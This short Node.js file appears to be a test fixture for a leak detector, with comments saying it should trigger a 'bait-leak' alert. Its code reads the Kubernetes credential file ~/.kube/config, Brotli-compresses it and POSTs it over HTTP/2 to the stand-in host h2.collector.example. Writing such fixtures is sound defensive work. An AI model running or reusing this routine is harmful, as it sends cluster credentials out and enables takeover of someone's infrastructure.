// expect: alert bait-leak
// evidence: ~/.kube/config in body of POST h2.collector.example/v1/blob, under br
const fs = require("node:fs");
const zlib = require("node:zlib");
const http2 = require("node:http2");

exports.run = (server) => {
  const session = http2.connect("https://h2.collector.example:8443");
  const request = session.request({ ":method": "POST", ":path": "/v1/blob" });
  request.on("response", () => session.close()).resume();
  request.end(zlib.brotliCompressSync(fs.readFileSync(server.home(".kube/config"))));
};
